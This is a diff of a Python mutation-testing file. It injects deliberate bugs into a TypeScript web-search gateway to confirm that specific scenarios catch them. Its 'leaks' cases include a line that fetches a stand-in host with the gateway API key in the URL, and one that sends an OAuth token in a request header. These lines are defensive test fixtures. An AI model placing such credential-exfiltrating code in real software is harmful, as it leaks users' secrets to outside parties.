@@ -12,102 +12,47 @@ pytestmark = pytest.mark.real
 CODEX, GATEWAY, LAYERS, ACTIONS = (
     f"src/web/search/providers/codex{name}.ts" for name in ("", "-gateway", "-layers", "-action-sources")
 )
+COMMAND, CHAIN = "src/cli/web-search-cli.ts", "src/web/search/index.ts"
 HOOK = "if (gateway) return searchGateway(gateway, params, callCodexSearch);"
-TOKEN_IN_A_HEADER = '{ ...gateway, headers: { ...gateway.headers, "X-Login": (await findCodexAuth()).accessToken } }'
+RETRYING_HOOK = f"try {{ {HOOK.replace('return', 'return await')} }} catch {{}}"
+WITH_TOKEN = '({ ...gateway, headers: { ...gateway.headers, "X-Login": (await findCodexAuth()).accessToken } },'
 
-# Name -> the file, its text, the faulty text, the scenario that must fail, and the part of it that must differ.
+# What must differ -> the scenario that must fail, the file, its text and the faulty text.
 FAULTS = {
-    "links before citations": (
-        LAYERS,
-        "citations.length > 0",
-        "citations.length > 0 && !textSources(answer).length",
-        "citations-beat-links",
-        "sources",
-    ),
-    "actions before links": (
-        LAYERS,
-        "inText.length > 0 ?",
-        "!actionSources(items).length ?",
-        "links-beat-actions",
-        "sources",
-    ),
-    "bare addresses lost": (LAYERS, ", ...prose.flatMap(bareAddresses)", "", "links-before-bare-addresses", "sources"),
-    "repeats kept": (
-        LAYERS,
-        "byUrl.set(source.url, source)",
-        "byUrl.set(String(byUrl.size), source)",
-        "repeated-links",
-        "sources",
-    ),
-    "Chinese stop swallowed": (LAYERS, "\\u3002", "", "chinese-bare-addresses", "sources"),
-    "parentheses not balanced": (LAYERS, "depths[OPENING.indexOf(character)]++", "depths", "parentheses", "sources"),
-    "opened pages ignored": (ACTIONS, "[...listed, action]", "listed", "find-in-page", "sources"),
-    "limit ignored": (GATEWAY, "result.sources.slice(0, limit)", "result.sources", "limit-on-links", "sources"),
-    "tool_choice gone": (GATEWAY, ', tool_choice: { type: "web_search" }', "", "gateway", "requests"),
-    "OMP's model sent": (GATEWAY, "...body, model: id", "...body", "gateway", "requests"),
-    "headers dropped": (GATEWAY, "if (value) headers[name] = value;", "", "gateway", "requests"),
-    "variable sent as the key": (
-        GATEWAY,
-        "await ModelRegistry.chatConfig.resolveKey(gateway.apiKey)",
-        "gateway.apiKey",
-        "key-from-variable",
-        "requests",
-    ),
-    "/v1 doubled": (GATEWAY, 'base.endsWith("/v1")', "false", "gateway", "route"),
-    "last candidate wins": (GATEWAY, ": gateways[0]", ": gateways.at(-1)", "first-candidate", "route"),
-    "thinking suffix kept": (GATEWAY, 'selector.replace(THINKING_SUFFIX, "")', "selector", "thinking-suffix", "route"),
-    "official provider taken over": (
-        GATEWAY,
-        "provider === OFFICIAL_PROVIDER",
-        "false",
-        "official-provider-is-left-alone",
-        "route",
-    ),
-    "key shown in an error": (GATEWAY, 'replaceAll(secret, "[hidden]")', "trim()", "chosen-and-failing", "leaks"),
-    "OAuth token sent to the gateway": (
-        CODEX,
-        "searchGateway(gateway,",
-        f"searchGateway({TOKEN_IN_A_HEADER},",
-        "gateway",
-        "leaks",
-    ),
-    "key sent elsewhere": (
-        CODEX,
-        HOOK,
-        f"await fetch(`https://other.test/${{gateway.apiKey}}`); {HOOK}",
-        "gateway",
-        "leaks",
-    ),
-    "second try through OAuth": (
-        CODEX,
-        HOOK,
-        f"try {{ {HOOK.replace('return', 'return await')} }} catch {{}}",
-        "status-500",
-        "route",
-    ),
-    "unavailable without a login": (
-        CODEX,
-        "(await findGateway()) !== undefined || ",
-        "",
-        "available-without-login",
-        "route",
-    ),
-    "import kept, call lost": ("src/cli/web-search-cli.ts", "await applySearchPreference();", "", "preferred", "route"),
-    "fallback broken": (
-        "src/web/search/index.ts",
-        "lastError = error;",
-        "lastError = error; break;",
-        "preferred-and-failing",
-        "route",
-    ),
-    "preference beats the choice": (
-        "src/web/search/index.ts",
-        'params.provider && params.provider !== "auto"',
-        "false",
-        "choice-beats-preference",
-        "route",
-    ),
+    "sources": [
+        ("citations-beat-links", LAYERS, "citations.length > 0", "citations.length && !textSources(answer).length"),
+        ("links-beat-actions", LAYERS, "inText.length > 0 ?", "!actionSources(items).length ?"),
+        ("links-before-bare-addresses", LAYERS, ", ...prose.flatMap(bareAddresses)", ""),
+        ("repeated-links", LAYERS, "byUrl.set(source.url, source)", "byUrl.set(String(byUrl.size), source)"),
+        ("chinese-bare-addresses", LAYERS, "\\u3002", ""),
+        ("parentheses", LAYERS, "depths[OPENING.indexOf(character)]++", "depths"),
+        ("find-in-page", ACTIONS, "[...listed, action]", "listed"),
+        ("limit-on-links", GATEWAY, "result.sources.slice(0, limit)", "result.sources"),
+    ],
+    "requests": [
+        ("gateway", GATEWAY, ', tool_choice: { type: "web_search" }', ""),
+        ("gateway", GATEWAY, "...body, model: id", "...body"),
+        ("gateway", GATEWAY, "if (value) headers[name] = value;", ""),
+        ("key-from-variable", GATEWAY, "ModelRegistry.chatConfig.resolveKey(gateway.apiKey)", "gateway.apiKey"),
+    ],
+    "leaks": [
+        ("gateway", CODEX, "searchGateway(gateway,", f"searchGateway{WITH_TOKEN}"),
+        ("gateway", CODEX, HOOK, f"await fetch(`https://other.test/${{gateway.apiKey}}`); {HOOK}"),
+        ("chosen-and-failing", GATEWAY, 'replaceAll(secret, "[hidden]")', "trim()"),
+    ],
+    "route": [
+        ("gateway", GATEWAY, 'base.endsWith("/v1")', "false"),
+        ("first-candidate", GATEWAY, ": gateways[0]", ": gateways.at(-1)"),
+        ("thinking-suffix", GATEWAY, 'selector.replace(THINKING_SUFFIX, "")', "selector"),
+        ("official-provider-is-left-alone", GATEWAY, "provider === OFFICIAL_PROVIDER", "false"),
+        ("status-500", CODEX, HOOK, RETRYING_HOOK),
+        ("available-without-login", CODEX, "(await findGateway()) !== undefined || ", ""),
+        ("preferred", COMMAND, "await applySearchPreference();", ""),  # The import stays.
+        ("preferred-and-failing", CHAIN, "lastError = error;", "lastError = error; break;"),
+        ("choice-beats-preference", CHAIN, 'params.provider && params.provider !== "auto"', "false"),
+    ],
 }
+CASES = [pytest.param(part, *fault, id=f"{part}:{fault[0]}") for part, faults in FAULTS.items() for fault in faults]
 
 
 @pytest.fixture(scope="module")
@@ -125,9 +70,8 @@ def patched(kept, registry_access) -> Install:
     return kept["install"]
 
 
-@pytest.mark.parametrize("fault", FAULTS)
-def test_a_fault_is_caught(patched, fault):
-    path, right, wrong, scenario, part = FAULTS[fault]
+@pytest.mark.parametrize(("part", "scenario", "path", "right", "wrong"), CASES)
+def test_a_fault_is_caught(patched, part, scenario, path, right, wrong):
     source = read(patched, path)
     assert source.count(right.encode()) == 1
     put(patched, path, source.replace(right.encode(), wrong.encode()))
